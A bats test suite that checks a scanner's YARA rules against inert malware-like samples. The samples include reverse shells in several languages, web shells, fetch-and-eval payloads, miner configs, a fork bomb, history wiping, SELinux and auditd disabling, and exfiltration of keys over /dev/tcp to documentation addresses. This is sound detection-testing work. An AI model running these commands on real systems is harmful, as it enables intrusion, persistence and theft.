#!/usr/bin/env bats
# The built-in YARA rules. No sample is run: each is only written, or follows an `exit`, or goes to
# the sinkhole. Its addresses are reserved for documentation. A ¦ breaks up the telling words, so
# that this file matches no rule itself, and is dropped from the sample.

load network_helpers

# Only the tests of what is sent need a network.
setup() {
    SAMPLES=$SCRATCH/home/samples
}

# sample NAME [TEXT]
sample() {
    put "$SAMPLES/$1" "${@:2}"
    sed -i 's/¦//g' "$SAMPLES/$1"
}

# script_sample NAME TEXT: a shell script that ends before it gets to TEXT.
script_sample() {
    sample "$1" $'#!/bin/sh\nexit 0\n'"$2"
}

# judge CMD...: `test` exits with 1 for a bad verdict.
judge() {
    sb_test "$@" >"$STDOUT" 2>"$STDERR" || (($? == 1))
    assert_report '[.complete, .exit_code]' '[true, 0]'
}

write_samples() {
    judge cp -r "$SAMPLES" copies
}

send_sample() {
    [[ -r /dev/net/tun && -w /dev/net/tun ]] || skip 'this user cannot open /dev/net/tun'
    judge bash -c 'cat "$0" >/dev/tcp/198.51.100.7/3333' "$SAMPLES/$1"
}

# assert_rules RULE...: all the YARA rules that matched.
assert_rules() {
    assert_report '[.findings[].rule | select(startswith("yara:"))[5:]] | sort' \
        "$(jq -nc '$ARGS.positional | sort' --args "$@")"
}

# assert_caught RULE NAME...: the rule matched these samples and no others.
assert_caught() {
    assert_report "[.findings[] | select(.rule == \"yara:$1\").evidence[] | sub(\".*/\"; \"\")]
        | sort" "$(jq -nc '$ARGS.positional | sort' --args "${@:2}")"
}

@test "the EICAR test file is suspicious, and the finding is a sentence" {
    sample eicar.com 'X5O!P%@AP[4\PZX54(P^)7CC)7}$EICAR-STANDARD-¦ANTIVIRUS-TEST-FILE!$H+H*'
    write_samples
    assert_rules eicar_test_file
    assert_report '.verdict' '"suspicious"'
    assert_report '.findings[0] | (.summary | test("^It .*: .*eicar.com")) and .attack > "T"'
}

@test "reverse shells are recognised in five languages" {
    script_sample device 'bash -¦i >& /dev/tcp/203.0.113.7/4444 0>&1'
    script_sample netcat 'nc 203.0.113.7 4444 -¦e /bin/sh'
    script_sample pipe 'cat fifo | sh -¦i 2>&1 | nc 203.0.113.7 4444 >fifo'
    script_sample socat 'socat tcp:203.0.113.7:4444 ex¦ec:/bin/sh'
    sample a.py 'link.connect(("203.0.113.7", 4444)); os.du¦p2(link.fileno(), 0); run("/bin/sh")'
    sample a.js 'const link = require("net").connect(4444), shell = spa¦wn("sh", []);
        link.pipe(shell.stdin); shell.stdout.pipe(link);'
    sample a.pl 'connect(S, sockaddr_in(4444, $peer)); open(STD¦IN, "<&S"); exec("/bin/sh -i");'
    sample a.php '<?php $link = fsock¦open("203.0.113.7", 4444); exec("sh -¦i <&3 >&3");'
    write_samples
    assert_rules reverse_shell_{sh,python,node,perl,php}
    assert_caught reverse_shell_sh device netcat pipe socat
}

@test "web shells are recognised" {
    sample a.php '<?php system($_G¦ET["command"]);'
    sample a.jsp '<%@ page %><% runtime.exec(request.get¦Parameter("command")); %>'
    write_samples
    assert_rules web_shell
    assert_caught web_shell a.php a.jsp
}

@test "code that is fetched or decoded and then evaluated is recognised" {
    sample fetch.py 'ex¦ec(urllib.request.urlopen("http://203.0.113.7/").read())'
    sample fetch.js 'ev¦al(await (await fetch("http://203.0.113.7/")).text())'
    script_sample fetch.sh 'ev¦al "$(curl -s http://203.0.113.7/)"'
    sample decode.py 'ex¦ec(zlib.decompress(base64.b64decode("cGFzcw==")))'
    sample decode.js 'ev¦al(Buffer.from("MQ==", "base64").toString())'
    sample decode.php '<?php ev¦al(base64_decode("MTs="));'
    script_sample pipe.sh 'echo dHJ1ZQ== | base¦64 -d | sh'
    script_sample eval.sh 'ev¦al "$(echo dHJ1ZQ== | base64 -d)"'
    write_samples
    assert_rules fetch_and_eval decode_and_eval
    assert_caught fetch_and_eval fetch.{py,js,sh}
    assert_caught decode_and_eval decode.{py,js,php} pipe.sh eval.sh
}

@test "the marks of UPX count in a program, and not in a text" {
    sample text 'UPX! UPX!'
    printf '\177ELF%0200d%s%02000d%s' 0 'UPX!' 0 'UPX!' >"$SAMPLES/program"
    write_samples
    assert_caught packed_with_upx program
}

@test "a miner's settings and a ransom note are recognised" {
    sample config.json '{"donate-¦level": 1, "pools": [{"url": "pool.test:3333"}]}'
    script_sample start './miner -o stratum+¦tcp://pool.test:3333'
    sample README.txt 'All your files have be¦en encrypted. Send 1 BTC to get them back.'
    write_samples
    assert_rules miner_settings ransom_note
    assert_caught miner_settings config.json start
}

@test "scripts that hide their tracks or do damage are recognised" {
    script_sample clear 'history -¦c'
    script_sample forget 'unset HIST¦FILE'
    script_sample remove 'rm -¦f ~/.bash_history'
    script_sample bomb ':()¦{ :|:& };:'
    script_sample disarm 'seten¦force 0; systemctl st¦op auditd'
    sample hide.c 'next = dlsym(RTLD_¦NEXT, "readdir"); if (strstr(entry->d_name, HIDDEN)) skip();'
    write_samples
    assert_rules history_wiping fork_bomb disables_defences preload_rootkit
    assert_caught history_wiping clear forget remove
}

@test "a check for a tracer counts only in a script that is run" {
    script_sample check 'grep Tracer¦Pid /proc/self/status'
    write_samples
    assert_rules
    chmod +x "$SAMPLES/check"
    judge "$SAMPLES/check"
    assert_rules debugger_check
}

@test "a short script that is run counts for the steps that it did not get to" {
    script_sample steps 'echo "@reboot job" | cron¦tab -
        echo line | sudo t¦ee -a /etc/sudoers
        e¦nv | nc 203.0.113.7 4444
        xm¦rig -o pool.test
        code = b64decode(text); ev¦al(code); peer.send(os.po¦pen(order).read()); peer.recv(80)
        os.memfd_¦create("x"); ctypes.CDLL(f"/proc/self/fd/3")'
    write_samples
    assert_rules
    judge sh "$SAMPLES/steps"
    assert_rules schedules_job abuses_root sends_variables miner_run runs_unseen_code \
        command_loop library_from_memory
    seq -f '# %g' 2000 >>"$SAMPLES/steps"
    judge sh "$SAMPLES/steps"
    assert_rules
}

@test "a short script that only comes close matches nothing" {
    script_sample close '# echo "@daily job" | cron¦tab -
        crontab -l | grep job; env | sort; sudo tee /etc/hello.conf
        ex¦ec(open("version.py").read()); urlopen(url); ast.literal_eval(text)
        peer.send(subprocess.run("date", shell=True)); peer.recv(80)'
    judge sh "$SAMPLES/close"
    assert_rules
}

@test "a greeting to a mining pool is recognised when it is sent" {
    sample stratum '{"id": 1, "method": "mining.subscribe", "params": []}'
    sample login '{"method": "login", "params": {"agent": "XMRig/0", "algo": ["rx/0"]}}'
    send_sample stratum
    assert_rules miner_traffic
    send_sample login
    assert_rules miner_traffic
}

@test "a private key and the list of accounts count only when they are sent" {
    sample loot $'-----BEGIN OPENSSH PRIVATE¦ KEY-----\nnot-a-key\nroot:x:0:0:root:/root:/bin/sh'
    write_samples
    assert_rules
    send_sample loot
    assert_rules private_key_sent accounts_sent
}

@test "everyday files that come close match nothing" {
    script_sample wait-for-port 'until nc -z db 5432 || : </dev/tcp/db/5432; do sleep 1; done'
    script_sample install 'curl -fsSL https://tool.test/install | sh; eval "$(tool init)"'
    script_sample provision 'setenforce 0; ufw disable; base64 -d <key.txt | sha256sum'
    sample client.py 'link.connect((host, 80)); value = ast.literal_eval(base64.b64decode(text))'
    sample proxy.js 'require("net").connect(80).pipe(child.stdin); child.stdout.pipe(log);'
    sample search.php '<?php echo escape($_GET["query"]); $database->exec($_POST["query"]);'
    sample backup.txt 'Your wallet files are encrypted. Keep the key to restore your bitcoin.'
    sample fake_root.c 'next = dlsym(RTLD_¦NEXT, "readdir");'
    sample guide.md $'Beware of:\n```python\nex¦ec(base64.b64decode(text))\n```'
    write_samples
    assert_rules
}

@test "shadow-os's own programs, which hold the rules, match nothing" {
    mkdir "$SAMPLES"
    cp "$(dirname "$(command -v shadow-os)")"/shadow-* "$SAMPLES"
    write_samples
    assert_rules
}

@test "a table with a million words that a rule looks for is scanned to its end" {
    mkdir "$SAMPLES"
    awk 'BEGIN { while (rows++ < 1100000) print "bitcoin,hidden" }' >"$SAMPLES/prices.csv"
    write_samples
    assert_report '.findings' '[]'
}
